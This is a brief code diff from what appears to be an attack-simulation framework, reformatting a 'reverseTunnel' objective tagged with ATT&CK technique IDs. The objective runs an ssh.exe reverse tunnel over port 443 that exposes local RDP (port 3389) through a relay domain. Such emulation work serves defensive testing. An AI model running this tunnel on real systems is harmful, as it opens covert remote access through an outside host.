@@ -11,7 +11,11 @@ export const reverseTunnel: Objective = {
     scene.alsoUses("T1090", "T1090.002", "T1021.004", "T1573", "T1219");
     scene.story.debatable.add(relaySite);
     const port = scene.random.int(20_000, 40_000);
-    const client = act.run(scene, worker, `ssh.exe -N -p 443 -R ${port}:localhost:3389 ${relaySite.domain}`);
+    const client = act.run(
+      scene,
+      worker,
+      `ssh.exe -N -p 443 -R ${port}:localhost:3389 ${relaySite.domain}`,
+    );
     act.connect(scene, client, relaySite, { seconds: scene.random.int(400_000, 900_000) / 1000 });
   },
 };
